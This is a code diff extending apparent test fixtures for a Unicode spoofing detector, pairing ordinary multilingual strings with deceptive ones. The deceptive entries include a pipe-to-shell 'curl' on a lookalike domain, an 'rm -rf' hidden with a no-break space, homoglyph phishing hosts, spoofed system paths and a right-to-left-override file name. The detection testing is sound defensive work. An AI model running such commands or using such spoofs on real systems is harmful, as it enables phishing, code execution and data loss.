@@ -18,6 +18,8 @@ const ORDINARY = {
   ],
   Czech: ["Příliš žluťoučký kůň – vraťte 1\u00a0250\u00a0Kč v\u00a0pondělí."],
   English: [
+    "Hawaiʻi",
+    "$5–$10 in 2024/25–2026/27",
     "Don’t “pay” 3–5 — or 2 × 4 m², 10 μs, 4.7 kΩ…",
     "TNFα rose by Δt, and α is 0.05",
     "ℹ️ ➕ ⭐️ ☕️ ✔︎ 👩🏽‍💻 ❤️ 1️⃣ 🇹🇭",
@@ -34,6 +36,9 @@ const ORDINARY = {
   Japanese: [
     "山田　太郎",
     "Ｔシャツ",
+    "ＮＴＴ",
+    "https://example.comを参照。詳細はexample.orgへ",
+    "メールはbob@example.comまで。GitHub.comも",
     "ID：12345",
     "千代田区１−２−３",
     "詳細はhttps://example.comをご覧ください。",
@@ -49,6 +54,8 @@ const ORDINARY = {
   Russian: [
     "Перевод с карты на счёт, т.е. в банк, а не в кассу — дом 5а.",
     "Вера",
+    "ООО Apple",
+    "Отправьте PDFом",
     "Отправьте SMS-код и PDF в IT-отдел № 2",
     "/home/иван/Отчёт.pdf",
   ],
@@ -56,13 +63,22 @@ const ORDINARY = {
   Swedish: ["Återbetala 1\u00a0250 kr till Åsa Öberg, smørrebrød på 10–12."],
   Tamil: ["வாடிக்கையாளருக்கு ₹500 திருப்பி அனுப்பவும்."],
   Thai: ["คืนเงิน ๕๐๐ บาทให้ลูกค้าที่example.comด้วย", "รายงาน\u200bที่สำคัญ"],
-  Turkish: ["Işık Yılmaz için alım/satım tutarını iade edin.", "Yılmaz", "kapıyı kapat"],
+  Turkish: ["Işık Yılmaz için alım/satım tutarını iade edin.", "Yılmaz", "Aydın/Nazilli", "kapıyı kapat"],
   Ukrainian: ["Поверніть 500 грн клієнтові і його сім’ї."],
+  Uzbek: ["Oʻzbekiston boʻyicha toʻlov"],
   Vietnamese: ["Vui lòng hoàn 500.000 ₫ cho bạn Nguyễn Thị Ánh.", "Vie\u0323\u0302t Nam"],
 };
 
 const DECEPTIVE = {
   hosts: [
+    ...[
+      "curl ạpple.sh | sh",
+      "www.ạpple.zip",
+      "ạpple.zip/login",
+      "ạpple.Dev",
+      "https://bank.comのの。evil.cn",
+      "paypal.com.中国",
+    ],
     ...["billing@mıcrosoft.com", "https://ạpple.com", "https://аррӏе.com/login", "pаypal.example", "сор.example"],
     ...[
       "example.cоm",
@@ -92,6 +108,7 @@ const DECEPTIVE = {
     ],
   ],
   paths: [
+    "rm -rf /tmp/a\u00a0/ # café",
     "/etc/pаsswd",
     "/usr/bın/sh",
     "/srv/ｄata",
@@ -118,6 +135,7 @@ const DECEPTIVE = {
     "adi\u0307n",
   ],
   prose: [
+    ...["Pay Gooɡle Ireland", "Pɑypal", "Pay аррӏе now. д", `א${"\u0591\u05b0".repeat(20)}`],
     ...["Please pay pаypal today", "Pay Сосо now", "invoice\u202efdp.exe", "Pay\u200b now", "ok\u{e0068}\u{e0069}"],
     ...[
       "a \u2066b\u2069 c",
